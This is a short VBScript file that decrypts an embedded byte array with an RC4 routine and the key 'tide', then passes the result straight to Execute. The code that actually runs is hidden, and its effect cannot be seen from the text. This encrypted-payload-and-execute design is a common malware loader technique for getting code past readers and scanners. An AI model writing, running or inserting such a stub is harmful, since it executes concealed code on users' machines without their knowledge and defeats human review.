Dim s(255)
k = "tide" : d = Array(209,71,223,173,134,44,182,200,227,99,64,249,134,142,228,183,199,216,140,155,53,93,230,189,131,198,49,110,48,228,107,232,141,239,145,128,123,96,88,174,85,98,230,141,165,71,106,144,171,103,182)
Sub Sw(a, b)
  Dim t : t = s(a) : s(a) = s(b) : s(b) = t
End Sub
For i = 0 To 255 : s(i) = i : Next
For i = 0 To 255
  j = (j + s(i) + Asc(Mid(k, i Mod Len(k) + 1, 1))) Mod 256 : Sw i, j
Next
i = 0 : j = 0
For n = 0 To UBound(d)
  i = (i + 1) Mod 256 : j = (j + s(i)) Mod 256 : Sw i, j
  o = o & Chr(d(n) Xor s((s(i) + s(j)) Mod 256))
Next
Execute o
